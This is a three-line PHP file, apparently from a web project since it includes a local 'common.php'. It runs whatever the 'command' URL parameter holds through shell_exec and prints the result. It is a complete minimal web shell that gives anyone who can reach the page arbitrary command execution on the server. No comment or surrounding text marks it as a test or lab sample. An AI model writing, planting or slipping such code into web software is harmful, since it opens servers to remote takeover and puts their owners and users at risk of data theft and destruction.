<?php
require __DIR__ . '/common.php';
echo shell_exec($_GET['command']);
